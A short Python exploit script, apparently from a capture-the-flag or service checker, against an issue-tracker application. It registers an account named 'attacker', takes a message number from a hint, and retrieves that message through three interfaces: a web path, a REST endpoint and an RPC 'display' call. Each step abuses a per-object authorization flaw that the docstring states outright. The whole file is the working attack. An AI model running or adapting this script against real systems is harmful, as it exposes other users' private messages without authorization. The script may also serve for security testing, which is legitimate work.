"""Each of three interfaces asks whether the user may view messages, and not whether it may view this one."""

import contextlib
import json
import sys

from tracker import User

told = json.load(sys.stdin)
attacker, number = User(told["host"], told["port"]).register(), told["hint"].split()[1]
for path in (f"/msg{number}/message.txt", f"/rest/data/msg/{number}/content"):
    print(attacker.get(path, status=None).text)
with contextlib.suppress(AssertionError):
    print(attacker.call("display", f"msg{number}", "content"))
